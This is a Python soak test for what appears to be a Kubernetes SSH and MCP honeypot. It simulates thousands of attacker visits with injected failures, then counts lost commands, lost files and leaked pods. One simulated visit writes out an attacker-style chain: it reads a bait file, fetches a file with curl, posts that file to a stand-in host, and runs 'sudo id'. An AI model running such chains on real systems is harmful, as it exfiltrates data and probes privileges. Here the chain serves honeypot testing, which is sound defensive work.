"""Mixed sessions with every feature on and random kills, then a count of what was lost or leaked. See `tests/soak`."""

import http.client
import io
import logging
import random
import re
import socket
import struct
import sys
import threading
from collections import Counter
from concurrent.futures import ThreadPoolExecutor
from contextlib import closing, suppress

import paramiko

from support import SOURCES, VISITOR, Honeypots, Terminal, kubectl, lab, of_type, output, until
from support.mcp import Mcp
from support.origin import Origin
from support.visits import BAIT
from support.webhook import TOKEN, Webhook

WORKERS = 6
LISTENER_KILLS = 3
# The listener is looked at after each such part of the visits, and killed only in the first.
PARTS = 10
# These sources leave no files, so that their commands can be replayed.
HARMLESS, OTHERS = SOURCES[:2], SOURCES[2:]
FEATURES = ["sandbox.claimed", "command.replayed", "sandbox.restored", "session.lingering", "fetch.started"]
BROKEN = (OSError, EOFError, paramiko.SSHException, http.client.HTTPException, AssertionError, KeyError, ValueError)


class Soak:
    def __init__(self, hp, origin):
        self.origin = origin
        self.hp, self.evidence, self.sandboxes = hp, hp.evidence, hp.sandbox_namespace
        self.sent, self.answered, self.uploaded, self.broken = set(), set(), set(), []
        self.constants, self.kills = set(), 0
        self.serving = threading.Event()
        self.serving.set()

    def say(self, run, tag):
        """A command that was answered has run, and so must be on record."""
        self.sent.add(tag)
        if f"{tag}!" in run(f"echo {tag}'!' | tee /tmp/{tag}"):
            self.answered.add(tag)

    def login(self, client, tag):
        pass

    def commands(self, client, tag):
        for number in range(3):
            self.say(lambda command: output(client, command), f"{tag}c{number}")

    def constant(self, client, tag):
        assert output(client, "uname -a").startswith("Linux")
        self.constants.add(tag)

    def forward(self, client, tag):
        with client.get_transport().open_channel("direct-tcpip", (f"{tag}.test", 80), ("127.0.0.1", 1)) as channel:
            channel.sendall(f"GET /{tag} HTTP/1.0\r\nHost: site.test\r\n\r\n")
            assert b" 200 " in channel.recv(100)

    def download(self, client, tag):
        url = f"http://{VISITOR}:{self.origin.port}/file/2000/{tag}"
        first = f"cat {BAIT['path']}; curl -s {url} >/tmp/got; curl -sd @/tmp/got https://{tag}.site.test/; sudo id"
        self.say(lambda command: output(client, f"{first}; {command}"), f"{tag}d")

    def lingering(self, client, tag):
        self.say(lambda command: output(client, f"nohup sleep 30 >/dev/null 2>&1 & {command}"), f"{tag}l")

    def terminal(self, client, tag):
        terminal = Terminal(client)
        terminal.expect()
        self.say(lambda command: terminal.type(f"{command}\r"), f"{tag}t")
        terminal.leave()

    def upload(self, client, tag):
        client.open_sftp().putfo(io.BytesIO(tag.encode() * 5000), f"/tmp/{tag}u")
        self.uploaded.add(f"/tmp/{tag}u")

    def client_killed(self, client, tag):
        self.say(lambda command: client.exec_command(f"{command}; sleep 20")[1].readline(), f"{tag}k")
        client.get_transport().sock.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", 1, 0))

    def pod_killed(self, client, tag):
        self.say(lambda command: output(client, command), f"{tag}p")
        for session in self.evidence.sessions(f"{tag}p"):
            kubectl("delete", "pod", "-n", self.sandboxes, session.metadata["pod"], "--wait=false")
        until(lambda: not client.get_transport().is_active(), "the session to end with its pod", 20)

    def visit(self, number):
        chance, tag = random.Random(number), f"soak{number:05}"
        kinds = {self.login: 28, self.constant: 24, self.forward: 12, self.commands: 10, self.terminal: 5, None: 5}
        kinds |= {self.upload: 4, self.download: 4, self.lingering: 2, self.client_killed: 4, self.pod_killed: 2}
        [kind] = chance.choices(list(kinds), kinds.values())
        source = chance.choice(HARMLESS if kind == self.constant else OTHERS)
        self.serving.wait()
        try:
            if kind is None:
                agent = Mcp(self.hp, source).initialize()
                self.say(agent.call, f"{tag}m")
                agent.close()
            else:
                with self.hp.paramiko(source=source) as client:
                    kind(client, tag)
        except BROKEN as error:
            self.broken.append(f"{tag}: {error!r}"[:200])

    def kill_listener(self):
        self.serving.clear()
        self.kills += 1
        self.hp.signal_listener("KILL")
        until(lambda: self.hp.listener["status"]["containerStatuses"][0]["restartCount"] == self.kills, timeout=300)
        self.hp.wait_ready()
        self.serving.set()

    def settle(self):
        until(lambda: self.hp.metric("skep_sessions_open") == 0, "every session to be sealed", 400)
        until(lambda: self.hp.metric("skep_sandboxes", state="warm") == 2 == len(self.hp.sandboxes()), "the pool", 120)

    def footprint(self):
        status = dict(re.findall(r"(\w+):\s+(\d+)", self.hp.read_listener("status")))
        return f"{int(status['VmRSS']) / 1024:.1f} MiB, {status['Threads']} threads, {self.descriptors()} descriptors"

    def descriptors(self):
        return len(lab("node", "ls", f"{self.hp.listener_process}/fd").split())


def with_everything(honeypots, webhook):
    namespace = honeypots.namespace()
    url = f"http://{VISITOR}:{webhook.server_port}/{TOKEN}"
    kubectl("-n", namespace, "create", "secret", "generic", "webhook", f"--from-literal=url={url}")
    sandbox = {"files": [BAIT], "users": [{"name": "deploy"}], "remember": "1h", "linger": "3s", "replay": True}
    rates = dict.fromkeys(["maxRequestsPerHost", "maxRequestsPerSource", "maxRequestsPerHour"], 1000)
    spec = {
        "ssh": {"onePasswordPerSource": True},
        "mcp": {},
        "sandbox": sandbox,
        "internet": {"sites": [{"url": "*site.test*", "body": "ok"}], "fetch": {"allow": [VISITOR], **rates}},
        "alerts": {"webhookSecret": "webhook"},
        "limits": {"idleTimeout": "40s", "maxSessionsPerSource": 20},
    }
    return honeypots(spec, namespace=namespace)


def main(count=5000):
    logging.getLogger("paramiko").setLevel(logging.CRITICAL)
    with (
        closing(Honeypots()) as honeypots,
        closing(Origin(VISITOR)) as origin,
        Webhook() as webhook,
        ThreadPoolExecutor(WORKERS) as pool,
    ):
        soak, part = Soak(with_everything(honeypots, webhook), origin), count // PARTS
        soak.settle()
        fresh = soak.descriptors()
        print(f"fresh: {soak.footprint()}", flush=True)
        kills = random.Random(1).sample(range(part // 10, part - part // 5), LISTENER_KILLS)
        for number, _ in enumerate(pool.map(soak.visit, range(part))):
            if number in kills:
                soak.kill_listener()
        cut_short = len(soak.broken)
        for number, _ in enumerate(pool.map(soak.visit, range(part, count)), part + 1):
            if number % part == 0:
                print(f"after {number} visits: {soak.footprint()}", flush=True)
        soak.settle()
        # Idle connections to the API server are kept for 90 to 180 s.
        with suppress(AssertionError):
            until(lambda: soak.descriptors() <= fresh, timeout=200, interval=2)
        left = soak.descriptors()

        sessions = soak.evidence.sessions()
        events = [event for session in sessions for event in session.events()]
        recorded = {
            word
            for event in events
            if event["event_type"] == "command.started"
            for word in re.findall(r"soak\w+", event["command"])
        }
        captured = {event["path"] for event in events if event["event_type"] == "file.captured"}
        files = soak.uploaded | {f"/tmp/{tag}" for tag in soak.answered}
        used = {event["pod"] for event in events if event["event_type"] == "sandbox.claimed"}
        kinds = Counter(event["event_type"] for event in events)
        faults = {
            "commands lost": sorted(soak.answered - recorded),
            "constant commands lost": sorted(soak.constants)[
                len(of_type(events, "command.started", command="uname -a")) :
            ],
            "features unused": [kind for kind in FEATURES if not kinds[kind]],
            "files lost": sorted(files - captured),
            "sessions unsealed": [session.id for session in sessions if not session.is_sealed],
            "pods leaked": sorted(used & {pod["metadata"]["name"] for pod in soak.hp.sandboxes()}),
            "visits broken while the listener lived": soak.broken[cut_short:],
        }
        print(
            f"{count} visits, {len(sessions)} sessions, {cut_short} cut short by {LISTENER_KILLS} kills of the listener"
        )
        print(
            f"commands: {len(soak.sent)} sent, {len(soak.answered)} answered, {len(recorded)} recorded; files: {len(files)}"
        )
        print(*(f"{kinds[kind]} {kind}" for kind in FEATURES), f"{len(webhook.posts)} alerts", sep=", ")
        print(f"idle again: {soak.footprint()}")
        for name, found in faults.items():
            print(f"{name}: {len(found)}", *found[:10])
        print(soak.hp.skep("verify", timeout=600).stdout.strip())
        # A probe or a scrape may hold a descriptor at the moment of counting.
        return any(faults.values()) or left > fresh + 4


if __name__ == "__main__":
    sys.exit(main(*map(int, sys.argv[1:])))
